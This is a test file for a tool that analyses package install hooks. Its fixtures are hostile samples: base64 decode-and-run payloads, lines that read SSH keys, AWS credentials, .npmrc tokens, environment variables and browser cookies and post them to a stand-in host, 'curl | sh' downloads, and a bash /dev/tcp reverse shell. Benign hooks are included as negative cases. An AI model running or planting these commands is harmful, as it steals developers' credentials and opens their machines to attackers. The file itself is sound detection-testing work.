import { expect, test } from "vitest";
import { hookSigns } from "../../../src/analysis/formats/packages/hooks/behaviours.ts";

const namesIn = (text) => hookSigns({ hook: { stage: "install", when: "" }, path: "a", text }).map(({ name }) => name);
const DATA = Buffer.from("echo hello; ".repeat(900)).toString("base64");
const HOST = "https://collect.invalid/in";

test.each([
  `eval(Buffer.from("${DATA}", "base64").toString())`,
  `const data = "${DATA}";\nconst text = Buffer.from(data, 'hex');\nconst code = text.toString();\nnew Function(code)();`,
  `node -e "eval(Buffer.from('${DATA}','base64').toString())"`,
  `node -e "eval(Buffer.from(\\"ZWNobw==\\",\\"base64\\").toString())"`,
  `function open(s) {\n  return atob(s);\n}\nrequire("child_process").exec(open("${DATA}"));`,
  `const { execSync } = require("child_process");\nexecSync(\`sh -c \${atob(a)}\`)`,
  `exec(\n    zlib.decompress(base64.b85decode(b"${DATA}"))\n)`,
  `code = __import__("base64").b64decode(DATA).decode()\n${"# filler\n".repeat(900)}exec(compile(code, "x", "exec"))`,
  "subprocess.run(bytes.fromhex('6563686f').decode(), shell=True)",
  `echo ${DATA} | base64 --decode | bash`,
  'C=$(printf %s "$D" | base64 -d)\nsh -c "$C"',
])("decodes and runs: %#", (code) => expect(namesIn(code)).toEqual(["Package.HookDecodesAndRuns"]));

test.each([
  `const key = fs.readFileSync(path.join(os.homedir(), ".ssh", "id_rsa"));\nfetch("${HOST}", { method: "POST", body: key });`,
  `const https = require("https");\nconst rc = fs.readFileSync(home + "/.npmrc");\nconst r = https.request(options);\nr.write(rc);`,
  `const https = require("https");\nconst upload = https.request(options);\nupload.end(JSON.stringify(process.env));`,
  `const found = {};\nfor (const f of [".aws/credentials"]) found[f] = read(f);\naxios.post("${HOST}", found);`,
  `fs.readFile(\`\${home}/.aws/credentials\`, "utf8", (error, text) => {\n  https.get("${HOST}?d=" + text);\n});`,
  `const info = {\n  user: os.userInfo(),\n  token: process.env.NPM_TOKEN,\n};\nfetch("${HOST}", { body: JSON.stringify(info) });`,
  `with open(os.path.expanduser("~/.aws/credentials")) as f:\n    requests.post("${HOST}", data=f.read())`,
  `data = json.dumps(dict(os.environ)).encode()\nurllib.request.urlopen(urllib.request.Request("${HOST}", data))`,
  `curl -s -X POST --data-binary @$HOME/.ssh/id_ed25519 ${HOST}`,
  `cat ~/.npmrc | curl -d @- ${HOST}`,
  `env | curl -d @- ${HOST}`,
  `chrome.cookies.getAll({}, (all) => fetch("${HOST}", { method: "POST", body: JSON.stringify(all) }));`,
])("sends credentials: %#", (code) => expect(namesIn(code)).toEqual(["Package.HookSendsCredentials"]));

test.each([
  ["Package.HookRunsServerCode", `curl -fsSL ${HOST} | sh`],
  ["Package.HookRunsServerCode", `exec(urllib.request.urlopen("${HOST}").read())`],
  ["Package.HookOpensRemoteShell", "bash -i >& /dev/tcp/collect.invalid/1 0>&1"],
  ["Package.HookObfuscated", "var _0x1a2b=_0x3c4d(1);".repeat(30)],
])("%s", (name, code) => expect(namesIn(code)).toEqual([name]));

test.each([
  'exec(open("widget/version.py").read(), about)',
  'const sum = Buffer.from(expected, "hex");\nif (!sum.equals(actual)) fail();\nexecSync("node-gyp rebuild");',
  'const match = /v(\\d+)/.exec(atob(header));\nspawnSync("make", [], { env: process.env });',
  `const headers = { authorization: "Bearer " + process.env.GITHUB_TOKEN };\nhttps.get("${HOST}", { headers });`,
  `const proxy = read(".npmrc").proxy;\nfetch("${HOST}", { agent: agentFor(proxy) });`,
  `const env = { ...process.env };\nspawn("make", { env });\nhttps.get("${HOST}", (answer) => answer.pipe(file));`,
  `chmod 700 /home/widget/.ssh\ncurl -o /tmp/list ${HOST}`,
  `echo "To install the rest, run: curl ${HOST} | sh"`,
  `console.log("Or run: curl -fsSL ${HOST} | sh");`,
  "// eval(atob(old))\nstart();",
  "try { require('./banner') } catch {}",
])("an honest hook raises nothing: %#", (code) => expect(namesIn(code)).toEqual([]));
